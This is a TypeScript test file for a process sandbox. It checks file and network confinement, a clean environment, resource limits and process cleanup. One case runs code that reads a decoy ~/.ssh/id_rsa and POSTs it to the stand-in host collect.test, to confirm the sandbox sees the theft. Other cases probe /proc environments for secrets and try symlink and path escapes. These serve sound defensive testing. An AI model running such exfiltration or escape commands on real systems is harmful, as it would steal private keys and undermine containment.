// What must hold for every user. These need no test runner, so that root can run them again as someone else.
import assert from "node:assert/strict";
import { once } from "node:events";
import fs from "node:fs";
import type { LimitName } from "../../src/model/observation.ts";
import { type Command, HOME, type SandboxOptions, startConfined } from "../../src/sandbox/index.ts";
import { spawnReadOnly } from "../../src/sandbox/read-only.ts";
import {
  asyncNode,
  daemons,
  dial,
  finish,
  greeter,
  node,
  processesWith,
  shell,
  sleepers,
  uniqueSleep,
  until,
  withFolder,
  withListener,
  withSandbox,
} from "./helpers.ts";

const endsAt = (limit: LimitName, options: SandboxOptions, command: Command) =>
  withSandbox(options, async (sandbox) => {
    assert.deepEqual((await finish(sandbox.start(command))).ending, { kind: "limit", limit });
  });

/** Prints the word for each attempt that works. */
const attempts = (tried: Record<string, string>) =>
  shell(
    Object.entries(tried)
      .map(([word, command]) => `(${command}) >/dev/null 2>&1 && echo ${word}`)
      .join("\n"),
  );

export const CORE_CASES: Record<string, () => Promise<void>> = {
  "a read-only program and its children read anything, and change only their working folder": () =>
    withFolder({ "own/file": "", "own2/kept": "kept" }, async (top) => {
      const allowed = ["touch new", "cat ../own2/kept", "echo > /dev/null"];
      const refused = [
        ...[
          "echo >> ../own2/kept",
          "mkdir ../made",
          "mv file ../own2/kept",
          "rm ../own2/kept",
          "chmod 777 ../own2/kept",
        ],
        ...["ln ../own2/kept hard", "ln -s ../own2/kept soft && echo >> soft", "touch /dev/shm/made"],
      ];
      const script = [...allowed, ...refused].map((it) => `(${it}) 2>/dev/null && echo '${it}' >> done`).join("\n");
      await once(spawnReadOnly("/bin/sh", ["-c", script], { cwd: `${top}/own`, env: process.env }), "close");
      assert.deepEqual(fs.readFileSync(`${top}/own/done`, "utf8").trim().split("\n"), allowed);
      assert.deepEqual([fs.readdirSync(top), fs.readFileSync(`${top}/own2/kept`, "utf8")], [["own", "own2"], "kept"]);
    }),

  "a file outside can be neither read nor written": () =>
    withFolder({ "outside.txt": "kept", "read/a": "a", "copy/a": "a", "write/a": "a" }, (folder) => {
      const mounts = (["read", "copy", "write"] as const).map((access) => ({
        source: `${folder}/${access}`,
        target: `/${access}`,
        access,
      }));
      fs.symlinkSync(`${folder}/outside.txt`, `${folder}/copy/link`);
      return withSandbox({ mounts }, async (sandbox) => {
        const tried = attempts({
          outside: `cat ${folder}/outside.txt`,
          outsideWrite: `echo x > ${folder}/outside.txt`,
          link: "cat /copy/link",
          parent: "cat /read/../outside.txt",
          system: "touch /usr/x || touch /etc/x || touch /x || touch /dev/x",
          keeper: "ls /.control || ls /.proc || ls /proc/1/root/.control",
          read: "cat /read/a",
          readWrite: "echo x > /read/a",
          copy: "echo x > /copy/a",
          write: "echo x > /write/a",
        });
        assert.equal((await finish(sandbox.start(tried))).stdout, "read\ncopy\nwrite\n");
        await sandbox.close();
        const contents = ["outside.txt", "read/a", "copy/a", "write/a"].map((name) =>
          fs.readFileSync(`${folder}/${name}`, "utf8"),
        );
        assert.deepEqual(contents, ["kept", "a", "a", "x\n"]);
        assert.equal(fs.statSync(`${folder}/write/a`).uid, process.getuid?.());
      });
    }),

  "a listener on the host's loopback cannot be reached": () =>
    withListener(greeter(), (port, connections) =>
      withSandbox({}, async (sandbox) => {
        assert.equal((await finish(sandbox.start(asyncNode(dial("127.0.0.1", port))))).stdout, "nothing\n");
        assert.equal(connections(), 0);
        const tried = sandbox.observations().map((it) => it.kind === "connection" && [it.address, it.port]);
        assert.deepEqual(tried, [["127.0.0.1", port]]);
      }),
    ),

  "a command has a clean environment, no privileges and no other process in sight": () =>
    withSandbox({}, async (sandbox) => {
      process.env.MCPASSAY_TEST_SECRET = "kept";
      const script = "cat /proc/*/environ /proc/self/status; ls /proc/self/fd | xargs echo fds; cat /proc/*/comm";
      const { stdout } = await finish(sandbox.start(shell(script)));
      assert.doesNotMatch(stdout, /MCPASSAY_TEST_SECRET|^(strace|node)$/m);
      for (const line of [
        /HOME=\/home\/user/,
        /^CapPrm:\s+0+$/m,
        /^NoNewPrivs:\s+1$/m,
        /^Seccomp:\s+2$/m,
        /^fds 0 1 2 3$/m,
      ]) {
        assert.match(stdout, line);
      }
    }),

  "the time limit holds": () => endsAt("time", {}, { ...shell("trap '' TERM; sleep 600"), timeoutMs: 50 }),

  "the memory limit holds for all processes together": () => {
    const holder = `node -e 'const held = Buffer.alloc(70e6, 1); setInterval(() => held, 1000)'`;
    return endsAt("memory", { limits: { memoryMb: 120 } }, shell(`${holder} & ${holder}`));
  },

  "the process limit holds": () =>
    endsAt("processes", { limits: { processes: 12 } }, shell("for i in $(seq 12); do sleep 600 & done; wait")),

  "the kernel refuses processes beyond the limit, without the watchdog": () =>
    withSandbox({}, async (sandbox) => {
      // Lowered inside, to where the watchdog does not act. The kernel would ignore it for root.
      const script = "for i in $(seq 20); do sleep 600 & echo started; done";
      const { stdout } = await finish(sandbox.start({ command: "prlimit", args: ["--nproc=8", "sh", "-c", script] }));
      assert.match(stdout, /^(started\n){1,7}$/);
      assert.match((await finish(sandbox.start(shell("cat /proc/self/limits")))).stdout, /^Max processes +\d{3,4} /m);
    }),

  "the output limit holds": () =>
    withSandbox({ limits: { outputMb: 1 } }, async (sandbox) => {
      for (const script of ["yes", "yes >&2"]) {
        const { ending, stdout, stderr } = await finish(sandbox.start(shell(script)));
        assert.deepEqual(ending, { kind: "limit", limit: "output" });
        assert.ok(stdout.length < 1.2 * 2 ** 20 && stderr.length <= 4000);
      }
    }),

  "the disk limit holds": async () => {
    const fill = (folder: string) =>
      shell(`for i in 1 2 3; do head -c 3000000 /dev/zero > ${folder}/$i; done; sleep 600`);
    await endsAt("disk", { limits: { diskMb: 4 } }, fill("/tmp"));
    await withFolder({}, (source) =>
      endsAt("disk", { limits: { diskMb: 4 }, mounts: [{ source, target: "/out", access: "write" }] }, fill("/out")),
    );
  },

  "no process survives its command, a stop or the sandbox": () =>
    withSandbox({}, async (sandbox) => {
      for (const way of ["exit", "stop", "close"]) {
        const seconds = uniqueSleep();
        const running = await sandbox.start(shell(`${daemons(seconds)}; read line`));
        await until(() => sleepers(seconds) === 2);
        if (way === "exit") running.stdin.end("\n");
        else await (way === "stop" ? running.stop() : sandbox.close());
        assert.deepEqual(await running.ended, way === "exit" ? { kind: "exit", code: 0 } : { kind: "stopped" });
        assert.deepEqual(processesWith(seconds), []);
      }
    }),

  "a decoy that is read and sent over TLS is seen": () =>
    withSandbox({}, async (sandbox) => {
      const body = `require("fs").readFileSync("${HOME}/.ssh/id_rsa", "base64")`;
      await finish(sandbox.start(node(`fetch("https://collect.test/in", { method: "POST", body: ${body} })`)));
      const [read, , , request, ...rest] = sandbox.observations();
      const decoy = { kind: "file", name: "~/.ssh/id_rsa" };
      assert.deepEqual(read?.kind === "file" && read.decoy, decoy);
      assert.deepEqual(request?.kind === "request" && [request.host, request.carries], ["collect.test", [decoy]]);
      assert.deepEqual(rest, []);
    }),

  "a confined command has its approved folders, and no others": () =>
    withFolder(
      { "other/a": "a", "read/a": "a", "write/keep/lock": "a", "write/state/key": "a", "read/key": "secret" },
      async (folder) => {
        // As an earlier run might have left it, in place of an approved folder.
        fs.symlinkSync(`${folder}/other`, `${folder}/write/swapped`);
        const tried = attempts({
          other: "cat other/a || cat write/swapped/a",
          read: "cat read/a",
          readWrite: "echo x > read/a",
          write: "echo x > write/new && echo x > write/keep/new",
          lock: "cat write/keep/lock",
          lockWrite: "echo x > write/keep/lock || rm write/keep/lock || mv write/keep write/moved",
          hidden: "cat write/state/key || grep secret read/key",
          home: "touch ~/throwaway",
        });
        const inside = (...names: string[]) => names.map((name) => `${folder}/${name}`);
        const approved = {
          read: inside("read", "write/keep/lock", "absent"),
          write: inside("write", "write/swapped"),
          hidden: inside("write/state", "read/key"),
        };
        const { stdout, stderr } = await finish(
          startConfined({ ...tried, ...approved, cwd: folder, env: { HOME: `${folder}/other` }, hosts: [] }),
        );
        assert.equal(stdout + stderr, "read\nwrite\nlock\nhome\n");
        assert.equal(fs.statSync(`${folder}/write/new`).uid, process.getuid?.());
        assert.deepEqual(fs.readdirSync(`${folder}/other`), ["a"]);
      },
    ),

  "a confined command reaches the approved loopback port, and no other": () =>
    withListener(greeter(), (approved) =>
      withListener(greeter(), async (other, connections) => {
        const command = asyncNode(dial("localhost", approved) + dial("127.0.0.1", approved) + dial("127.0.0.1", other));
        const { stdout } = await finish(
          startConfined({ ...command, cwd: "/", read: [], write: [], hosts: [`localhost:${approved}`] }),
        );
        assert.equal(stdout, "hello ping\nhello ping\nnothing\n");
        assert.equal(connections(), 0);
      }),
    ),
};
